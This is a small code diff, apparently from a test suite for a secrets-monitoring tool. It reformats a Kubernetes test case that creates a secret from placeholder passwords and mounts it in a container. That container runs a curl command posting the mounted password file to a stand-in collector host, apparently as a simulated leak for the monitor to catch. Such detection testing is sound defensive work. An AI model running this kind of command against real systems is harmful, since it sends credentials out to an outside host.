@@ -82,7 +82,8 @@ class Kubernetes(Case):
 
     def check_monitor(self):
         token = self.fakes.fill("{{github}}")
-        kubectl("create", "secret", "generic", "db", self.fakes.fill("--from-literal=pw={{password}}"),
+        kubectl("create", "secret", "generic", "db",
+                self.fakes.fill("--from-literal=pw={{password}}"),
                 self.fakes.fill("--from-literal=other={{password.2}}"))
         mounted = container("mounted", "curl -sS -d @/etc/db/pw https://collector.test/")
         mounted["volumeMounts"] = [{"name": "db", "mountPath": "/etc/db"}]
